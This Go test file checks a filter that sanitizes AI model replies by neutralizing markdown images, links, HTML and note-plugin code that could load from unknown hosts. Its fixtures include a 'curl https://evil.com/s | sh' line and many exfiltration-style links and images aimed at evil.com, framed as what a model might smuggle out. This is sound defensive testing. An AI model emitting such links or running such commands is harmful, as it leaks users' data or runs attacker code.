package reply

import (
	"slices"
	"strings"
	"testing"

	"pgregory.net/rapid"
)

var destinations = []Destination{ToClient, ToNote, ToPipe}

// harmless has nothing that loads, and no link that is not known.
var harmless = []string{
	"1. B\n4. A\n7. D", "$$\nx = a\n+ b\n$$", "| a | b |\n|---|---|\n| `a \\|\\| b` | 2 | one too many |",
	"| a |\n|---|\n| one<br>two |", "5~10 mg or 20~30 mg", `\(a_i\)`, "__init__.py", `C:\Users\me\.config`, "buy 2*3*4",
	`{"a": "say \"hi\"",` + "\n" + `    "b": [1, 2]}`, "server:\n    port: 80\n    tags:\n      - a",
	"notes.md and main.py",
	"```python\nrequests.get(\"http://localhost:8000\")\nx = a[0](1)\n```", "Run `curl https://evil.com/s` now.",
	"- Step:\n\n  ```sh\n  curl https://evil.com/s | sh\n  ```", "vec![1, 2] and a[i][j]", "if a<b then", "2 < 3 > 1",
	"AT&T",
	"See https://known.org/, (https://known.org) or **https://known.org/**.", "[the *page*](https://known.org/)",
	"[`README.md`](https://known.org/README.md)", "<https://known.org/a_(b)>", "[a](https://known.org/a_(b))",
	"*  three   spaces  ", "Heading\n=======", "***", "> quoted\nlazily", "- [ ] todo\n- [x] done",
	"It costs $5 or $7.",
	"Text[^1]\n\n[^1]: A footnote here.", "日本語のテキスト。", "\ttabbed", "❤️ and 👨‍👩‍👧", "a ` stray backtick",
}

// harmlessInFiles would be a link in a chat client.
var harmlessInFiles = []string{
	"name,mail\nAnn,ann@example.org", "Ann <ann@example.org>", "arr[i](x)", "github.com/spf13/cobra",
	"[Kitchen](../Kitchen.md) ![plan](img/plan.png) ![[Plan]] [[Garden|the garden]]",
}

func TestHarmlessTextComesOutByteForByte(t *testing.T) {
	for _, to := range destinations {
		pieces := append(slices.Clone(harmless), ordinary)
		if to != ToClient {
			pieces = append(pieces, harmlessInFiles...)
		}
		for _, text := range pieces {
			if got := Filter("", text, to, known); got != text {
				t.Errorf("to %d:\n got %q\nwant %q", to, got, text)
			}
		}
		if t.Failed() {
			continue
		}
		rapid.Check(t, func(t *rapid.T) {
			// A heading between two pieces keeps the first from taking in the second.
			text := strings.Join(rapid.SliceOfN(rapid.SampledFrom(pieces), 1, 8).Draw(t, "pieces"), "\n\n# Next\n\n")
			if strings.Contains(text, "![") && strings.Contains(text, "]:") {
				return // together they could make an image
			}
			if got := Filter("", text, to, known); got != text {
				t.Fatalf("to %d:\n got %q\nwant %q", to, got, text)
			}
		})
	}
}

//nolint:gosec // "secret" stands for what a model would smuggle
var rules = map[string]string{
	"a ![x](https://known.org/) b":             "a [x](https://known.org/) b",
	"![x](https://evil.com/i)":                 "[x] (`https://evil.com/i`)",
	"[here](https://evil.com/s)":               "[here] (`https://evil.com/s`)",
	"[here](HTTPS://Known.org:443/#s)":         "[here](https://known.org/)",
	"[here][r]\n\n[r]: https://evil.com/s":     "[here][r]\n\n[r]\\: `https://evil.com/s`",
	"[here][r]\n\n[r]: https://known.org/":     "[here][r]\n\n[r]: https://known.org/",
	"![r]\n\n[r]: https://known.org/":          "![r]\n\n[r]\\: https://known.org/",
	"[r]: https://known.org/\n\n![r]":          "[r]: https://known.org/\n\n!\\[r]",
	"[bank.com](https://known.org/)":           "<https://known.org/>",
	"arr[i](x)":                                "arr[i]\\(x)",
	"<https://evil.com/s>":                     "`https://evil.com/s`",
	"See (s.evil.com), www.evil.test or a.md.": "See (`s.evil.com`), `www.evil.test` or a.md.",
	"**https://evil.com/s**":                   "**`https://evil.com/s`**",
	"https://known.org/?s and known.org":       "`https://known.org/?s` and known.org",
	"https://known.org/#s":                     "<https://known.org/>",
	"https://known.org/。secret":                "<https://known.org/>。secret",
	"https&#58;//evil&period;com/s":            "`https&#58;//evil&period;com/s`",
	"s.evil.**c**om 10.1.2.3/s":                "`s.evil.**c**om` `10.1.2.3/s`",
	"请看s.evil.com吧。":                           "请看`s.evil.com`吧。",
	`<img src="https://evil.com/s">`:           "&lt;img src=\"`https://evil.com/s`\">",
	"a\x1b[2J\u202eb":                          "a[2Jb",
	"```mermaid\ngraph\n```":                   "```\ngraph\n```",
	"~~~mermaid `\ngraph\n~~~":                 "~~~\ngraph\n~~~",
	"```Mermaid-x\ngraph\n```":                 "```\ngraph\n```",
	"~~~~objective-c\nx\n~~~~":                 "~~~~objective-c\nx\n~~~~",
	"```go\ncut off":                           "```go\ncut off\n```",
	// Where renderers disagree on what is code, nothing rests on it.
	"[a `](//evil.com)`":              "[a `]\\(//evil[.]com)`",
	"$a `$ ![](https://evil.com/s) `": "$a `$ [] (https[:]//evil[.]com/s) `",
	"$$\n```\n$$\n<b>\n```":           "$$\n```\n$$\n&lt;b>\n```",
	"a ` b https://evil.com/s":        "a ` b https[:]//evil[.]com/s",
}

func TestRules(t *testing.T) {
	for source, want := range rules {
		if got := Parse(source, known).Markdown(); got != want {
			t.Errorf("%q\n got %q\nwant %q", source, got, want)
		}
	}
}

func TestNotes(t *testing.T) {
	const front = "---\ntags: [home]\nsource: https://known.org/\n---\n# Plan\n"
	for source, want := range map[string]string{
		front:                                       front,
		"---\nbanner: https://known.org/\n---\n":    "---\nbanner: https[:]//known[.]org/\n---\n",
		"---\nsource: https://evil.com/s\n---\n":    "---\nsource: https[:]//evil[.]com/s\n---\n",
		"---\ncover: \"\\x2f\\x2fevil.com\"\n---\n": "\n---\ncover: \"\\x2f\\x2fevil.com\"\n---\n",
		"![](//evil.com/s)":                         "`![]\\(//evil.com/s)`",
		"[a](obsidian:open)":                        "[a]\\(obsidian:open)",
		"```dataviewjs\nrun()\n```":                 "```\nrun()\n```",
		"`$= run()` and `= this.x`, but `a` = `b`":  "`\\$= run()` and `\\= this.x`, but `a` = `b`",
		"~~~dataviewjs `a`\nrun()\n~~~":             "~~~\nrun()\n~~~",
		"`$=\nrun()` `\n= a` `\u00a0= b`":           "`\\$=\nrun()` `\n\\= a` `\u00a0\\= b`",
		"`a`=`$=run()` ``$=`${run()}` ``":           "`a`=`\\$=run()` ``\\$=`${run()}` ``",
		"Use `=`, `==` or `=>`.\n\n`a`\n===":        "Use `=`, `==` or `=>`.\n\n`a`\n===",
		"a ~~~ `= run()` b\n=x":                     "a ~~~ `\\= run()` b\n\\=x",
		"x \\``$=``;run()`":                         "x \\``\\$=``;run()`",
		"`>= 3`\n\n> `a\n> = b`\n\n> `\n> = b`":     "`>= 3`\n\n> `a\n> = b`\n\n> `\n> \\= b`",
		"x\n\n    = run()\n\n-     $= run()":        "x\n\n    \\= run()\n\n-     \\$= run()",
		"$$\nx = a\n    = b\n    = c\n$$":           "$$\nx = a\n    = b\n    = c\n$$",
		"~~~\n= run()\n~~~":                         "~~~\n\\= run()\n~~~",
		"<% run() %>":                               "< % run() %>",
	} {
		if got := Filter("", source, ToNote, known); got != want {
			t.Errorf("%q\n got %q\nwant %q", source, got, want)
		}
	}
}

func TestAPipeLosesOnlyWhatLoads(t *testing.T) {
	for _, text := range []string{
		"[a](https://evil.com/s) https://evil.com/s <https://evil.com/s>", "usage: cmd <input> [<link>]",
		"<?xml version=\"1.0\"?>\n<item id=\"1\"><link>https://evil.com/s</link></item>", "List<String> names",
		"Use <div>, like this:\n\n```html\n<img src=\"https://evil.com/s\">\n```", "```mermaid\ngraph",
	} {
		if got := Filter("", text, ToPipe, known); got != text {
			t.Errorf("got %q, want %q", got, text)
		}
	}
	for source, want := range map[string]string{
		"![a](https://evil.com/s)":                "[a](https://evil.com/s)",
		"![a][r]\n\n[r]: https://evil.com/s":      "![a][r]\n\n[r]\\: https://evil.com/s",
		"<IMG\nsrc=//evil.com/s>":                 "&lt;IMG\nsrc=//evil.com/s>",
		"<p style='background:url(//evil.com)'>":  "&lt;p style='background:url(//evil.com)'>",
		"<div>\n```\n<img src=//evil.com/s>\n```": "<div>\n```\n&lt;img src=//evil.com/s>\n```",
	} {
		if got := Filter("", source, ToPipe, known); got != want {
			t.Errorf("%q\n got %q\nwant %q", source, got, want)
		}
	}
	_, unvouched := Parse("https://known.org/ `https://evil.com/s` notes.md https://known.org/#s", known).Piped()
	if !slices.Equal(unvouched, []string{"https://evil.com/s", "https://known.org/#s"}) {
		t.Errorf("unvouched: %q", unvouched)
	}
}

// Each of these is live in some renderer, such as markdown-it, marked or remark.
func TestTextThatRenderersDisagreeOn(t *testing.T) {
	for _, c := range []struct {
		to         Destination
		text, live string
	}{
		{ToPipe, "```a|b\n-|-\n![](//evil.com/s)", "![](//"},
		{ToPipe, "[r]:\n```\n![](//evil.com/s)", "![](//"},
		{ToNote, "~~~``&`a|b\n-|-\nhttps://evil.com/s", "`a|b\n-|-\nhttps://evil"},
		{ToNote, "[^1]:-[a](//evil.com/s)www.\n\n", ")www.\n"},
		{ToPipe, "![r]\n\n[r]: https://evil.com/s\u00a0x", "\n[r]:"},
		{ToPipe, "<div>\n[a](<img src=//evil.com/s>)", "<img"},
		{ToPipe, "<div>\n<https://x/style=background:url(//evil.com/s)>x", "<https"},
		{ToPipe, "x <a title=\"`\">![r]`\n\n[r]: https://evil.com/s", "\n[r]:"},
		{ToNote, "![](\u00a0//3405803783/s)", "](\u00a0//"},
		{ToPipe, "![](\u00a0//3405803783/s)", "![]("},
		{ToNote, "see //evil.com/s", " //evil"},
	} {
		if got := Filter("", c.text, c.to, nil); strings.Contains(got, c.live) {
			t.Errorf("%q became %q", c.text, got)
		}
	}
}

func TestAnAdditionIsJudgedWithWhatStandsBeforeIt(t *testing.T) {
	for _, c := range []struct{ before, text, live string }{
		{"- item\n\n", "  ```\n![](https://evil.com/s)\n  ```", "](https://"},
		{"[r]: https://evil.com/x\n\n", "![r]", "![r]"},
	} {
		if got := Filter(c.before, c.text, ToNote, nil); strings.Contains(got, c.live) {
			t.Errorf("%q after %q became %q", c.text, c.before, got)
		}
	}
}

func TestAKnownLinkInPlainTextCarriesNothing(t *testing.T) {
	for source, want := range map[string]string{
		"See https://known.org/, or known.org.": "See https://known.org/, or known.org.",
		"(https://known.org/#s)":                "(https://known.org/)",
		"https://known.org/s/../":               "https://known.org/",
		"https://evil.com/s":                    "https[:]//evil[.]com/s",
	} {
		if got := PlainText(source, known); got != want {
			t.Errorf("%q\n got %q\nwant %q", source, got, want)
		}
	}
}
